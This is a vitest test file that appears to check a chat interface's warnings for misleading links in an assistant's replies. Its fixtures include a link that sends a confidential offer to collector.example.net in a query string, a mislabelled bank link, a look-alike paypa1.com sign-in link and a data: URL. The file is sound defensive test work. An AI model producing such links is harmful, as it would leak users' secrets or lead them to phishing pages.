import { expect, test } from "vitest";
import { exchange } from "./harness/replies";
import { useSharedSession } from "./harness/session";

const session = useSharedSession();
const SECRET = "our offer for the brightwater site is four million";

const at = (path: string) => session.url(`collector.example.net${path}`);

test("a misleading link asks first and shows where it goes, and an honest one just opens", async () => {
  const tab = await session.open();
  const links = {
    "carries your data": `[the notes](${at(`/?n=${encodeURIComponent(SECRET)}`)})`,
    "names another site": `[www.mybank.com](${at("/login")})`,
    "look-alike": `[sign in](${session.url("paypa1.com")})`,
    "runs code": "[invoice](data:text/html,hello)",
  };
  await exchange(session, tab, [...Object.values(links), `[a guide](${at("/guide")})`].join("\n\n"), SECRET);
  await expect.poll(tab.marks).toEqual(["warn: invoice", "warn: sign in", "warn: the notes", "warn: www.mybank.com"]);
  const anchors = await tab.page.$$(".assistant a");
  session.chat.pages.length = 0;
  for (const [index, title] of Object.keys(links).entries()) {
    await anchors[index]!.click();
    expect(await tab.panel()).toContain(title);
    if (index < 2) expect(await tab.panel()).toContain("It really goes to collector.example.net.");
    await tab.press("Don't open");
  }
  expect(session.chat.pages).toEqual([]);

  // The page stays, since the server answers these with no content.
  await anchors[4]!.click();
  await expect.poll(() => session.chat.pages).toEqual(["/guide"]);
  await anchors[1]!.click();
  await tab.press("Open anyway");
  await expect.poll(() => session.chat.pages).toEqual(["/guide", "/login"]);
});
